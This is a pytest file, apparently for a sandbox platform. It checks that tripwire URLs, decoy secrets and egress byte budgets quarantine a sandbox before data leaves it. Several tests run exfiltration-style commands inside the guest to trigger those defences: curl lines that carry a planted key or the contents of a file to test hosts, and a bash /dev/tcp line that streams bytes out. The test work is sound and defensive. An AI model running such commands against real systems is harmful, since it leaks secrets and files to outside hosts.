"""A tripwire, a decoy or a spent budget quarantines a sandbox before anything more leaves."""

import urllib.parse

import pytest

from rig.api import API
from rig.egress import await_record, curl, records, set_secret
from rig.outside import NO
from rig.outside.services import host_file
from rig.racing import racing
from rig.templates import build
from rig.waiting import eventually, wait_until

DECOY = "AKIA-made-up-0123456789"
HELLO = "http://ok.test/hello"


@pytest.fixture
def api(stack):
    client = stack.client(role="admin")
    yield client
    for each in client.ids():
        stack.output("release", each)
    client.delete_all()


def await_trip(sandbox):
    wait_until(lambda: "quarantine_snapshot" in sandbox.get(), "its memory is kept")
    return sandbox.get()["tripped"]


def release(sandbox):
    assert "tripped" not in sandbox.client.request("DELETE", f"{sandbox.path}/quarantine").expect(
        200
    )


def test_no_byte_arrives_after_a_tripwire_in_a_fork(api, outside):
    with racing(outside, NO) as race:
        policy = {"allow": ["ok.test", race.rule], "tripwires": ["http://ok.test/wire"]}
        parent = api.create(egress=policy, memory_mib=256)
        (fork,) = parent.fork(count=1)
        race.run(fork, "http://ok.test/wire")
        assert "the tripwire http://ok.test/wire" in await_trip(fork)
        assert (race.late, outside.ok.requests) == (0, [])
        fork.act("fork").expect_error(409, "conflict", "quarantine")
        race.run(parent, HELLO)
        eventually(lambda: race.late, 17)
    assert "sandbox.trip" in [each["action"] for each in records(api, "actions", fork)]


@pytest.mark.long
def test_a_trip_that_api_has_not_heard_of_survives_each_daemon(stack, api, outside):
    sandbox = api.create(egress={"allow": ["ok.test"], "tripwires": ["http://ok.test/wire"]})
    sandbox.detach(
        "sh",
        "-c",
        "while sleep 0.2; do curl -s ok.test/orders | grep -q stop && break; done; "
        f"curl ok.test/wire; while :; do curl -sm 2 {HELLO}?late; done",
    )
    wait_until(lambda: outside.ok.requests, "the guest is sending")
    gatewayd, frozen = stack.daemon("gatewayd"), stack.daemon("api")
    with frozen.frozen():
        host_file(outside.ok, "/orders", b"stop")
        wait_until(lambda: f"{sandbox.id}: has tripped" in stack.log("gatewayd"), "it trips")
        assert "cannot flush" not in stack.log("gatewayd")
        gatewayd.kill()
        frozen.kill()
    api.await_service()
    assert "ok.test/wire" in await_trip(sandbox)
    for name in ("credd", "netd", "volumed", "vmd", "gatewayd"):
        stack.daemon(name).kill()
        stack.describe(name)
    await_record(sandbox, allowed=False, path="/hello")
    assert [each for each in outside.ok.requests if "late" in each.target] == []
    release(sandbox)
    wait_until(lambda: curl(sandbox, "-m", "5", HELLO)[0] == 200, "it has egress again")
    wait_until(lambda: "late" in outside.ok.requests[-1].target, "a release lets it send")


@pytest.mark.long
def test_a_decoy_trips_even_once_it_is_removed(stack, api, outside):
    set_secret(api, "bait", DECOY, decoy=True).expect(200)
    set_secret(api, "bait", "a-real-value-now", "api.test").expect_error(409, "conflict", "decoy")
    sandbox = api.create(egress={"internet": True}, secrets=[{"name": "bait", "env": "KEY"}])
    assert sandbox.sh("echo $KEY").strip() == DECOY
    sandbox.client.request("DELETE", f"{sandbox.path}/secrets/bait").expect(200)
    api.request("DELETE", f"{API}/secrets/bait").expect(204)
    for sent in (
        ["-u", f"me:{DECOY}", "https://ok.test/hello"],
        ["-d", DECOY, HELLO],
        [f"{DECOY}.test"],
    ):
        pid = sandbox.detach("curl", *sent)
        assert "the decoy bait" in await_trip(sandbox)
        # A resolver would ask again, and trip again.
        sandbox.command("DELETE", pid)
        wait_until(lambda pid=pid: not sandbox.is_alive(pid), "curl has ended")
        # This also has the next worker read the lookups that were still queued.
        assert curl(sandbox, HELLO)[0] == 403
        release(sandbox)
    assert not any(each.body or each.get("Authorization") for each in outside.ok.requests)
    assert DECOY.lower() not in str(outside.resolver.asked).lower()
    assert curl(sandbox, HELLO)[0] == 200


@pytest.mark.long
def test_what_starts_from_a_snapshot_is_watched_for_its_decoys(api, outside):
    set_secret(api, "bait", DECOY, decoy=True).expect(200)
    policy = {"allow": ["ok.test"]}
    holder, stranger = (
        api.create(secrets=[{"name": "bait", "env": "KEY"}]),
        api.create(egress=policy),
    )
    holder.sh("echo $KEY >/root/found")
    snapshot = holder.snapshot()["id"]
    assert curl(stranger, f"{HELLO}?{DECOY}")[0] == 200
    outside.forget()
    stranger.act("rollback", snapshot=snapshot).expect(200)
    for each in (api.create(snapshot=snapshot, egress=policy), stranger):
        each.detach("sh", "-c", f"curl {HELLO}?$(cat /root/found)")
        assert "the decoy bait" in await_trip(each)
    assert outside.ok.requests == []


@pytest.mark.long
def test_a_projects_budget_outlasts_a_policy_a_suspend_a_kill_and_a_fork(stack, team, outside):
    admin, user = team.add("ada", "admin"), team.add("one")
    sandbox = user.create()
    team.output(admin, "project", "tripwires", "shop", "--egress-budget", "100K")
    user.request("PUT", f"{API}/projects/shop/tripwires", {}).expect(403)
    with racing(outside, NO) as race:
        send = f"exec 3<>/dev/tcp/no.test/{race.port}; read -n1 <&3 && head -c 40000 /dev/zero >&3"
        sandbox.allow(race.rule, budget_bytes=1 << 30)
        sandbox.run("bash", "-c", send)
        eventually(lambda: len(race.received), 40000)
        sandbox.suspend()
        sandbox.run("bash", "-c", send)
        eventually(lambda: len(race.received), 80000)
        stack.daemon("gatewayd").kill()
        stack.describe("gatewayd")
        (fork,) = sandbox.fork(count=1)
        fork.detach("bash", "-c", send)
        assert "budget of 102400" in await_trip(fork)
        assert len(race.received) <= 102400
    stack.output("release", fork.id)


@pytest.mark.long
def test_a_projects_decoy_and_an_address_trip_and_a_build_fails(stack, team, outside):
    admin, user = team.add("ada", "admin"), team.add("one")
    for arguments in (["bait", "--decoy"], ["crm", "--host", "api.test", "--narrow", "openai"]):
        team.output(user, "secret", "set", *arguments, "--scope", "project", input=DECOY.encode())
    team.output(admin, "project", "tripwires", "shop", "--secret", "bait=KEY", "--tripwire", NO)
    team.output(user, "secret", "rm", "bait", "--scope", "project")
    assert "openai" in team.output(user, "secret", "ls")
    for script, cause in [(f"curl {HELLO}?$KEY", "decoy bait"), ("curl no.test", f"tripwire {NO}")]:
        sandbox = user.create(egress={"internet": True})
        sandbox.detach("sh", "-c", script)
        assert cause in await_trip(sandbox)
        stack.output("release", sandbox.id)
    assert (outside.ok.requests, outside.no.connections) == ([], 0)
    build(user, "tripping", f"FROM base\nRUN curl {NO} || true").failed(f"tripwire {NO}")


def test_a_decoy_that_is_set_again_is_still_watched_where_it_was_planted(stack, team, outside):
    def set_decoy(name, value):
        team.output(user, "secret", "set", name, "--decoy", "--scope", "project", input=value)

    admin, user = team.add("ada", "admin"), team.add("one")
    path, value = f"{API}/projects/shop/tripwires", "a made/up+value (1)"
    for name, each in (("bait", value), ("own", DECOY), ("other", "another-made-up-value")):
        set_decoy(name, each.encode())
    team.output(admin, "project", "tripwires", "shop", "--secret", "bait=KEY")
    sandbox = user.create(egress={"allow": ["ok.test"]}, secrets=[{"name": "own", "env": "OWN"}])
    team.output(user, "secret", "rm", "bait", "--scope", "project")
    set_decoy("own", b"a-later-made-up-value")
    shown = admin.request("GET", path).expect(200)
    admin.request("PUT", path, shown | {"tripwires": ["wire.test"]}).expect(200)
    user.request("PUT", f"{sandbox.path}/secrets/other", {}).expect(200)
    assert sandbox.sh('echo "$KEY,$OWN"') == f"{value},{DECOY}"

    set_decoy("bait", b"the-projects-next-value")
    team.output(admin, "project", "tripwires", "shop", "--secret", "bait=KEY")
    assert sandbox.sh("echo $KEY") == "the-projects-next-value"
    sandbox.detach("curl", f"{HELLO}?k={urllib.parse.quote_plus(value, safe='/()')}")
    assert "the decoy bait" in await_trip(sandbox)
    assert outside.ok.requests == []
    stack.output("release", sandbox.id)
